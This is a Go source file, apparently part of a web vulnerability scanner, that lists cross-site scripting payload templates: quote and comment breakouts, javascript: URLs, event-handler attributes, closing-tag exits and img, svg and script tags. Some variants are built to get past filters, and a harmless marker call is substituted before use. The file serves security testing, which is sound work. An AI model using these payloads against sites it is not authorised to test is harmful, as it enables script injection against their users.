package xss

import (
	"slices"
	"strings"

	"assay/internal/scanner/check"
)

// technique is a named payload, in which CALL stands for the harmless call and
// HOST for an off-site name.
type technique struct {
	name, pattern string
	// rehearsal stands in for a pattern that works only through a faulty escape.
	rehearsal string
}

// inPlace run script without opening a tag, so they pass where < is escaped.
var inPlace = []technique{
	{name: "script-single-quote", pattern: `'-CALL-'`},
	{name: "script-double-quote", pattern: `"-CALL-"`},
	{name: "script-template", pattern: `${CALL}`},
	{name: "script-code", pattern: `CALL`},
	{name: "script-block-comment", pattern: `*/CALL/*`},
	{name: "script-line-comment", pattern: "\nCALL//"},
	{name: "script-regexp", pattern: `x/-CALL-/x`},
	{name: "script-single-quote-backslash", pattern: `\'-CALL//`, rehearsal: `'-CALL//`},
	{name: "script-double-quote-backslash", pattern: `\"-CALL//`, rehearsal: `"-CALL//`},
	{name: "handler-entity", pattern: `&#39;-CALL-&#39;`},
	{name: "url", pattern: `javascript:CALL//`},
	{name: "url-tab", pattern: "jaVa\tscript:CALL//"},
	{name: "script-source", pattern: `//HOST/`},
	{name: "attribute-double-quote", pattern: `" onmouseover="CALL" x="`},
	{name: "attribute-single-quote", pattern: `' onmouseover='CALL' x='`},
	{name: "attribute-unquoted", pattern: `x onmouseover=CALL x=`},
	{name: "tag-name", pattern: `img src onerror=CALL x`},
	{name: "script-statement", pattern: `1;CALL//`},
}

// exits lead from where an echo stands back to HTML text.
var exits = []technique{
	{name: "text"},
	{name: "double-quote", pattern: `">`},
	{name: "single-quote", pattern: `'>`},
	{name: "comment", pattern: `-->`},
	{name: "script", pattern: `</sCript>`},
	{name: "textarea", pattern: `</textarea>`},
	{name: "title", pattern: `</title>`},
	{name: "style", pattern: `</style>`},
	{name: "noscript", pattern: `</noscript>`},
	{name: "iframe", pattern: `</iframe>`},
	{name: "xmp", pattern: `</xmp>`},
	{name: "select", pattern: `</select>`},
	{name: "template", pattern: `</template>`},
}

// tags follow an exit. They share no word, so a filter of words misses one.
var tags = []technique{
	{name: "img", pattern: `<img src onerror=CALL>`},
	{name: "script", pattern: `<sCript>CALL</sCript>`},
	{name: "svg", pattern: `<svg/onload=CALL>`},
}

func patternOf(name string) (string, bool) {
	find := func(list []technique, name string) (string, bool) {
		if i := slices.IndexFunc(list, func(t technique) bool { return t.name == name }); i >= 0 {
			return list[i].pattern, true
		}
		return "", false
	}
	exitName, tagName, composed := strings.Cut(name, "/")
	if !composed {
		return find(inPlace, name)
	}
	exit, knownExit := find(exits, exitName)
	tag, knownTag := find(tags, tagName)
	return exit + tag, knownExit && knownTag
}

func fill(pattern, marker string) string {
	return strings.NewReplacer("CALL", marker+"(1)", "HOST", check.OffSiteHost(marker)).Replace(pattern)
}
